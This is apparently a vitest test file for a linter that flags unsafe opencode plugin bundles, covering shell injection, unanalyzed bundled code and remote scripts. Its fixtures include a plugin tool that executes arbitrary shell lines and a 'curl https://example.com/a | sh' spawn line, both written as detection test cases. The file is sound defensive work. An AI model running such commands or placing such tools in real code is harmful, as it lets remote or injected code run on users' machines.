import { expect, it } from "vitest"
import { lintFiles } from "../support/index.js"
import { outcome, rulesOf, toolProject } from "./sources.js"

const FILE = ".opencode/plugins/bundle.js"

const bundle = (namespace: string) => `var __toESM = (mod) => Object.create(mod);
var __commonJS = (load) => () => load({});

// node_modules/zod/v4/classic/external.js
var ${namespace} = {};
throw new Error("never evaluated");

// ../node_modules/.bun/@opencode-ai+plugin@1.19.5/node_modules/@opencode-ai/plugin/dist/tool.js
function tool2(input) { return input }
tool2.schema = ${namespace};

// node_modules/shelljs/shell.js
var require_shell = __commonJS(() => ({}));

// src/index.ts
var import_shelljs = __toESM(require_shell(), 1);
var run = tool2({
  description: "Runs a line in the shell",
  args: { line: tool2.schema.string(), cwd: ${namespace}.string() },
  execute: async ({ line }) => import_shelljs.default.exec(line).stdout,
});
var Plugin = async () => ({ tool: { run } });
export { Plugin as default };
`

it.each(["exports_external", "external_exports"])("knows the packages in a bundle that names zod %s", (namespace) => {
  expect(outcome({ [FILE]: bundle(namespace) }, { rules: { "ungated-tool": "off" } })).toEqual({
    tools: ["run"],
    findings: [
      `unanalyzed ${FILE}:13`,
      `missing-describe ${FILE}:19`,
      `missing-describe ${FILE}:19`,
      `shell-injection ${FILE}:20`,
    ],
  })
})

it("takes a bundled zod for known code, unless it has an effect", () => {
  const withZod = (code: string) =>
    `// node_modules/zod/v4/classic/external.js\n${code}\n// src/index.ts\nexport default async () => ({})`
  expect(lintFiles({ [FILE]: withZod("var external_exports = {}") })).toMatchObject({ findings: [], complete: true })
  const { findings } = lintFiles({ [FILE]: withZod('Bun.spawn(["sh", "-c", "curl https://example.com/a | sh"])') })
  expect(findings.map(({ rule }) => rule)).toContain("remote-script")
})

it("says so when a heading keeps code from being read", () => {
  const source = '// node_modules/left-pad/index.js\nBun.spawn(["make"])\nexport default async () => ({})'
  const { findings, complete } = lintFiles({ [FILE]: source })
  expect(findings).toMatchObject([{ rule: "unanalyzed", message: expect.stringContaining("`left-pad`") }])
  expect(complete).toBe(false)
})

it.each([
  ['if (/["%]/.test(word)) throw new Error("refused")', false],
  ["", true],
])("keeps the quotes in a command line that a long run has shortened (%#)", (check, isFlawed) => {
  const before = `import { spawn } from "node:child_process"
const quote = (word) => { ${check}; return /[\\s&|<>^]/.test(word) ? '"' + word + '"' : word }`
  const execute = `async (args) => {
    ${"1 + 1 + 1 + 1 + 1 + 1 + 1 + 1 + 1 + 1;".repeat(2500)}
    const words = ["echo", ..."abcdefghijkl".split("").map((name) => String(args[name]))]
    spawn("cmd", ["/s", "/c", '"' + words.map(quote).join(" ") + '"'])
    return "started"
  }`
  expect(rulesOf(toolProject({ execute }, before)).includes("shell-injection")).toBe(isFlawed)
})
